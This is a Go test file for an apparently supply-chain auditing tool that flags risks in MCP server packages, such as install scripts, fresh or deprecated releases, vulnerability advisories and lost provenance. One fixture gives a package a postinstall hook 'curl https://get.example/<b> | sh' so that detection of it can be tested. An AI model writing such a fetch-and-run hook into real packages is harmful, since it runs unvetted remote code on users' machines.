package verdicts

import (
	"strings"
	"testing"
	"time"

	"github.com/mcpassay/mcpassay/evidence"
	"github.com/mcpassay/mcpassay/internal/facts"
	"github.com/mcpassay/mcpassay/internal/sim"
	"github.com/mcpassay/mcpassay/internal/sim/mcpsim"
)

// signals requires these flags and no other. None costs the mark, or fails by default.
func (d *directory) signals(launch, want string) {
	d.t.Helper()
	got, codes := d.audited(launch, ""), []string{}
	for _, flag := range got.Flags {
		codes = append(codes, flag.Code)
	}
	if strings.Join(codes, " ") != want || got.Verdict != evidence.VerdictVerified || got.Fails() {
		d.t.Errorf("%s: got %s with %+v, want %q", launch, got.Verdict, got.Flags, want)
	}
}

func TestSignals(t *testing.T) {
	t.Parallel()
	d := open(t)
	d.advise(sim.Advisory{ID: "GHSA-high", Label: "HIGH", Fixed: "1.0.1"}, "example-flawed", "1.0.0")
	d.advise(sim.Advisory{ID: "PYSEC-scored", Vector: "CVSS:3.1/AV:N/AC:L/PR:N/UI:N/S:U/C:H/I:N/A:N"}, "example-scored", "1.0.0")
	d.advise(sim.Advisory{ID: "GHSA-moderate", Label: "MODERATE"}, "example-parser", "1.4.2")
	unattested := func(version string, at time.Time) func(*sim.Server) {
		return func(s *sim.Server) { s.Package.Publish(version, at).Build = nil }
	}
	cases := []struct {
		name, kind, flags, page string
		change                  func(*sim.Server)
	}{
		{"sound", "npm", "", "", func(*sim.Server) {}},
		{"script", "npm", "install_script", "curl https://get.example/&lt;b&gt; | sh", func(s *sim.Server) {
			s.Package.Latest().Scripts = map[string]string{"test": "jest", "postinstall": "curl https://get.example/<b> | sh"}
		}},
		{"fresh", "npm", "fresh", "was released on 2026-12-25", func(s *sim.Server) { s.Package.Latest().Published = start.Add(-time.Hour) }},
		{"deprecated", "npm", "deprecated", "1.0.0 is deprecated", func(s *sim.Server) { s.Package.Latest().Deprecated = true }},
		{"archived", "pypi", "deprecated", "The repository is archived", func(s *sim.Server) { s.Repo.Archived = true }},
		{"high", "npm", "advisory", "example-top &gt; example-flawed). It is fixed in 1.0.1", func(s *sim.Server) {
			s.Package.Latest().Dependencies = [][]string{{"example-top@1.0.0", "example-flawed@1.0.0"}}
		}},
		{"high-but-fixed-on-installing", "npm", "", "", func(s *sim.Server) {
			s.Package.Latest().Dependencies, s.Package.Latest().Requirements = [][]string{{"example-flawed@1.0.0"}}, map[string]string{"example-flawed": "^1.0.0"}
		}},
		{"high-by-score", "pypi", "advisory", "PYSEC-scored", func(s *sim.Server) { s.Package.Latest().Dependencies = [][]string{{"example-scored@1.0.0"}} }},
		{"dropped", "npm", "provenance_lost", "1.0.0 had an attestation, and 1.1.0 has none", unattested("1.1.0", start.Add(-week))},
		{"dropped-on-pypi", "pypi", "provenance_lost", "1.0.0 had an attestation", unattested("1.1.0", start.Add(-week))},
		{"never-attested", "npm", "", "", func(s *sim.Server) {
			s.Package.Latest().Build = nil
			s.Package.Publish("1.1.0-rc.1", start.Add(-2*week)).Build = s.Repo.Build()
			unattested("1.1.0", start.Add(-week))(s)
		}},
		{"forged", "npm", "provenance_lost", "does not verify", func(s *sim.Server) { s.Package.Latest().Build.Tampered = true }},
		{"no-tools", "npm", "tools_unseen", "None of its tools could be seen", func(s *sim.Server) { s.Package.Latest().Tools = nil }},
	}
	for _, c := range cases {
		c.change(d.add(sim.Sound("example.acme/"+c.name, c.kind, start).Local()))
	}
	d.crawl(0)
	for i, c := range cases {
		s := d.Servers[i]
		d.signals(run(s, s.Package.Latest().Version), c.flags)
		if page := d.file(s, "index.html"); strings.Contains(page, `class="signals"`) != (c.page != "") || !strings.Contains(page, c.page) {
			t.Errorf("%s: the page should say %q", c.name, c.page)
		}
	}
}

func TestFreshnessFollowsTheClockAndThePolicy(t *testing.T) {
	t.Parallel()
	s := npmServer("acme/notes").Local()
	s.Package.Latest().Published = start.Add(-day)
	d := open(t, s)
	d.crawl(0)
	if !d.audited(run(s, ""), "fail_on = ['fresh']").Fails() || d.audited(run(s, ""), "fail_on = ['fresh']\nmin_release_age_days = 0").Fails() {
		t.Error("a release of yesterday is fresh by default, and not with no minimum")
	}
	d.crawl(2 * day)
	if d.signals(run(s, "1.0.0"), ""); strings.Contains(d.file(s, "index.html"), "was released on") {
		t.Error("the page calls it fresh after three days")
	}
	if !d.audited(run(s, "1.0.0"), "fail_on = ['fresh']\nmin_release_age_days = 14").Fails() {
		t.Error("it is fresh under a longer minimum")
	}
}

func TestSignalsBelongToTheirSubjectAndVersion(t *testing.T) {
	t.Parallel()
	s := npmServer("acme/notes")
	s.Endpoint.Mode = mcpsim.SignIn
	unowned := npmServer("lone/files")
	unowned.Unlisted, unowned.Package.Latest().Server = true, ""
	stranger := naming("mallory/notes", append(s.Listing.Packages[:1:1], unowned.Listing.Packages...), address(s), "https://nobody.example/")
	stranger.Listing.Deprecated, stranger.Repo.Archived = true, true
	d := open(t, s, unowned, stranger)
	d.Endpoints["https://nobody.example/"] = unowned.Endpoint
	d.crawl(0)
	s.Package.Publish("1.1.0", start.Add(-week)).Scripts = map[string]string{"install": "node setup.js"}
	d.crawl(day)
	d.signals(run(s, "1.0.0"), "")
	d.signals(run(s, "1.1.0"), "install_script")
	d.signals(address(s), "tools_unseen")
	d.never(run(unowned, "1.0.0"), "deprecated")
	d.never("https://nobody.example/", "deprecated")
	if got := d.audited(run(unowned, "1.0.0"), ""); describe(&got.Publisher) != "account github.com/lone_example" {
		t.Errorf("a package with provenance that nobody owns is published by %+v", got.Publisher)
	}
}

func TestASignalStandsThroughAnOutage(t *testing.T) {
	t.Parallel()
	s := npmServer("acme/notes").Local()
	s.Package.Publish("1.1.0", start.Add(-week)).Build = nil
	d := open(t, s)
	d.advise(sim.Advisory{ID: "GHSA-high", Label: "HIGH"}, "example-parser", "1.4.2")
	d.crawl(0)
	d.TakeRequests()
	d.SetFault(facts.DepsDev, sim.ServerError)
	d.crawl(week)
	d.crawl(day)
	d.signals(run(s, "1.1.0"), "advisory provenance_lost")
	if latest := d.record(s).Latest(); !latest.CheckedAt.Equal(d.options.Now) || latest.Signals[0].Code != evidence.SignalAdvisory || !latest.Signals[0].SeenAt.Equal(start) {
		t.Errorf("checked at %v, with %+v", latest.CheckedAt, latest.Signals)
	}
	for _, r := range d.TakeRequests() {
		if r.Service == facts.NPM && !strings.HasSuffix(r.Path, "/latest") {
			t.Errorf("the same release cost a request for %s", r.Path)
		}
	}
}
